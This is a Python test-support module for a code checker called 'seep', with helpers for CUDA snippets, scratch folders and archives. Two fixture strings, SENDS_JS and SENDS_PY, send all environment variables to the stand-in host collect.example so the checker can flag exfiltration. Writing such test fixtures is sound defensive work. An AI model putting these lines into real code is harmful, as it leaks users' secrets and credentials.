"""A scratch project in which the tests of the command run seep."""

import io
import json
import os
import re
import shutil
import subprocess
import tarfile
import tempfile
import time
import unittest
import zipfile
from pathlib import Path

ROOT = Path(__file__).resolve().parents[2]
SEEP = os.path.abspath(os.environ.get("SEEP", ROOT / "build/seep"))
# ASan's shadow memory passes any limit on memory, so such a build has none.
IS_SANITIZED = b"__asan_init" in Path(SEEP).read_bytes()
# seep's own CUDA declarations are quick to read, and the same on every machine.
ENVIRONMENT = {**os.environ, "SEEP_CUDA_PATH": "none"}
BROKEN = "#include <cuda_runtime.h>\nvoid broken(void *buffer) { cudaFree(buffer); no_such_name(); }\n"


def find_toolkit():
    """The root of the CUDA toolkit, or None. nvcc is asked, since the one on the path may be a script that wraps it."""
    nvcc = shutil.which("nvcc") or shutil.which("/usr/local/cuda/bin/nvcc")
    plan = nvcc and subprocess.run([nvcc, "--dryrun", "-c", "any.cu"], capture_output=True, text=True).stderr
    top = plan and re.search(r"^#\$ TOP=(.*)", plan, re.M)
    return Path(top[1]).resolve() if top and (Path(top[1]) / "include/cuda.h").is_file() else None


def upload(name="password", function="upload", at_allocation="", before_release="", release="cudaFree(buffer);"):
    """A function that copies `name` to a buffer, which it obtains on line 4 and releases on line 7."""
    return f"""#include <cuda_runtime.h>
void {function}(const char *{name}) {{
  char *buffer;
  cudaMalloc(&buffer, 32); {at_allocation}
  cudaMemcpy(buffer, {name}, 32, cudaMemcpyHostToDevice);
  {before_release}
  {release}
}}
"""


CLEAN = upload(before_release="cudaMemset(buffer, 0, 32);")
# Inert text with one `exfiltration` finding, on line 2.
SENDS_JS = "const all = JSON.stringify(process.env);\nfetch('https://collect.example/', {method: 'POST', body: all});\n"
SENDS_PY = "import os, requests\nrequests.post('https://collect.example/', json=dict(os.environ))\n"


def as_bytes(text):
    return text if isinstance(text, bytes) else text.encode()


def manifest(name, version="1.0.0", **more):
    return json.dumps({"name": name, "version": version, **more}, indent=2)


def tarred(members, mode="w:gz"):
    """A tar archive of a mapping or list of names and contents. A content of type Path makes a link."""
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode=mode) as archive:
        for name, content in members.items() if isinstance(members, dict) else members:
            member = tarfile.TarInfo(name)
            if isinstance(content, Path):
                member.type, member.linkname, content = tarfile.SYMTYPE, str(content), b""
            member.size = len(as_bytes(content))
            archive.addfile(member, io.BytesIO(as_bytes(content)))
    return packed.getvalue()


def zipped(members):
    packed = io.BytesIO()
    with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
        for name, content in members.items():
            archive.writestr(name, content)
    return packed.getvalue()


class ProjectTest(unittest.TestCase):
    def setUp(self):
        scratch = tempfile.TemporaryDirectory()
        self.addCleanup(scratch.cleanup)
        self.folder = Path(scratch.name).resolve()

    def write(self, name, text):
        path = self.folder / name
        path.parent.mkdir(parents=True, exist_ok=True)
        path.write_bytes(as_bytes(text))
        return path

    def write_all(self, files, folder="."):
        for name, text in files.items():
            self.write(f"{folder}/{name}", text)

    def seep(self, *arguments, status=None, **options):
        defaults = dict(cwd=self.folder, env=ENVIRONMENT, stdout=subprocess.PIPE, stderr=subprocess.PIPE,
                        encoding="utf-8")
        result = subprocess.run([SEEP, *arguments], **{**defaults, **options})
        self.assertIn(result.returncode, (0, 1, 3) if status is None else (status,), (result.stdout, result.stderr))
        return result

    def report(self, *arguments, **options):
        return json.loads(self.seep("check", "--format", "json", *arguments, **options).stdout)

    def rules(self, *arguments, **options):
        """The rules of the findings, from a check that must have had no gap."""
        report = self.report(*arguments, **options)
        self.assertTrue(report["summary"]["complete"], report)
        return sorted(finding["rule"] for finding in report["findings"])

    def wait_for(self, condition):
        for _ in range(6000):
            if condition():
                return
            time.sleep(0.01)
        self.fail("it never happened")

    def assert_refused(self, arguments, message, **options):
        result = self.seep(*arguments, status=2, **options)
        self.assertIn(message, result.stderr)
        self.assertFalse(result.stdout)
